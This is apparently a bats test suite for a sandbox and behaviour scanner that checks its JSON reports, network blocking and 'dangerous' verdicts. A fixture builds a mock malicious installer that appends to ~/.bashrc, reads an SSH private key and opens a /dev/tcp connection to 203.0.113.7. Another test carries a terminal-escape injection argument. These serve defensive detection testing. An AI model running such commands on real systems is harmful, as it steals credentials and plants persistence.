#!/usr/bin/env bats
# What the reports say, and the verdicts of test and scan. The hostile script only pretends.

load helpers

# The key is fake, and the address is reserved for documentation.
put_bad_installer() {
    put ~/.ssh/id_ed25519 not-a-real-secret
    put ~/.bashrc '# mine'
    put install.sh <<'END'
#!/bin/bash
echo 'greet &' >>~/.bashrc
cat ~/.ssh/id_ed25519 2>/dev/null
: 2>/dev/null </dev/tcp/203.0.113.7/443
echo installed
END
}

@test "the JSON report has every key of the contract" {
    expect 0 sb true
    assert_report '[.version, .command, .exit_code, .complete, .verdict, .score]' \
        '[1, ["true"], 0, true, "clean", 0]'
    assert_report 'all(.findings, .processes, .network, .denials, .syscalls, .hardware; . != null)'
    assert_report '.files | all(.read, .created, .modified, .deleted, .denied, .decoys; . != null)'
    assert_report '.resources | all(.peak_memory_bytes, .peak_cpu_percent; . != null)'
}

@test "the report has the process tree" {
    expect 0 sb sh -c 'sh -c "cat missing; exit 2"; exit 0'
    assert_report '.processes | map([.argv[0], .exit_code])' '[["sh", 0], ["sh", 2], ["cat", 1]]'
    assert_report '.processes | map(.parent) == [1, .[0].pid, .[1].pid]'
    assert_report '.processes[2].exe' "\"$(realpath "$(command -v cat)")\""
}

@test "openat2, renameat2 and legacy unlink are reported, with real paths" {
    touch target old doomed
    ln -s target link
    expect 0 sb rare_file_calls
    assert_report '.syscalls | [.openat2, .renameat2, .unlink]' '[1, 1, 1]'
    assert_report '.files.read | map(select(startswith(env.PWD)))' '[here("target")]'
    assert_changes new '' 'doomed old'
}

@test "node's reads are seen when it is told to use io_uring" {
    put input text
    UV_USE_IO_URING=1 expect 0 sb node -e 'require("fs").readFile("input", () => {})'
    assert_report 'any(.files.read[]; . == here("input"))'
}

@test "the report has the peak memory and CPU" {
    expect 0 sb python3 -c '
import time
held = b"x" * (100 << 20)
while time.process_time() < 0.3: pass'
    assert_report '.resources | .peak_memory_bytes >= 100 * 1024 * 1024 and .peak_cpu_percent > 0'
}

@test "a connection to the outside is blocked and reported" {
    expect 1 sb bash -c ': </dev/tcp/203.0.113.7/443'
    assert_report '.network | map([.address, .port, .action, .pid])' \
        '[["203.0.113.7", 443, "blocked", 2]]'
    assert_said '^ .*203\.0\.113\.7:443'
}

@test "--report writes text unless the name ends in .json" {
    expect 0 shadow -q --report report.txt touch new
    assert_matches report.txt 'Verdict.*clean' "$PWD/new"
}

@test "test explains a bad installer, exits with 1, and leaves the home alone" {
    put_bad_installer
    before=$(fingerprint "$HOME")
    expect 1 sb_test install.sh
    assert_output installed
    assert_equal "$(fingerprint "$HOME")" "$before"
    assert_said 'Verdict.*dangerous' '\.ssh/id_ed25519' '\.bashrc' '203\.0\.113\.7'
    assert_report '["secret-read", "persistence", "secret-then-network"] - [.findings[].rule]' '[]'
    assert_report 'all(.findings[]; .severity and .summary and .attack and .evidence[0])'
}

@test "test's status follows the verdict and --fail-on, not the program" {
    expect 0 sb_test sh -c 'exit 9'
    assert_report '[.exit_code, .verdict]' '[9, "clean"]'
    expect 0 sb_test attempt ptrace
    expect 1 sb_test --fail-on notable attempt ptrace
}

@test "scan gives a script without a run bit its interpreter, by shebang or by extension" {
    put by-shebang $'#!/usr/bin/env python3\nimport sys; print(sys.argv[1])'
    put script.py 'import sys; print(sys.argv[1])'
    put script.js 'console.log(process.argv[2])'
    put script.sh 'echo "$1"'
    for script in by-shebang script.{py,js,sh}; do
        expect 0 shadow scan "$script" 'an argument'
        assert_output 'an argument'
        assert_said 'Verdict.*clean'
    done
}

@test "ordinary work raises no alarm" {
    put ~/.git-credentials https://user:not-a-real-secret@example.org
    expect 0 sb_test sh -ec 'stat /etc/shadow || true; git init -q; tar czf ../project.tgz .
        echo url=https://example.org | git credential-store get'
    assert_report '[.verdict, .findings]' '["clean", []]'
}

@test "a program's arguments cannot write to the terminal through the report" {
    expect 0 sb_test sh -c '/bin/true "$0"; true' $'\e]0;title\a\nVerdict: forged\xff'
    refute_said $'\e|\a|^Verdict: forged'
    assert_report '.processes[1].argv[1]' '"\u001b]0;title\u0007\nVerdict: forged\\xff"'
}
